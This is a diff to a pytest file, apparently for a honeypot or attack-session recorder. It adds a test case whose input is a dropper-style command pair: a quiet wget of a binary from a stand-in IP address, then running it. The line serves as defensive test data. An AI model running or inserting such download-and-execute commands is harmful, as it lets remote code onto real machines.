@@ -100,7 +100,7 @@ def recognised_after(scribe, visit, *lines):
     return next(each.recognised for each in waiting if each.visit.id == visit.id)
 
 
-@pytest.mark.parametrize("rest", [(), ("exit",), ("id", "exit")])
+@pytest.mark.parametrize("rest", [(), ("exit",), ("id", "exit"), ("wget -q http://192.0.2.7/b", "./b")])
 def test_a_visit_that_outlasts_a_round_is_not_recognised_by_what_it_taught(scribe, rest):
     visit = a_visit("slow", *DROPPER)
     publish_while_open(scribe, visit, sent_from_here=True)
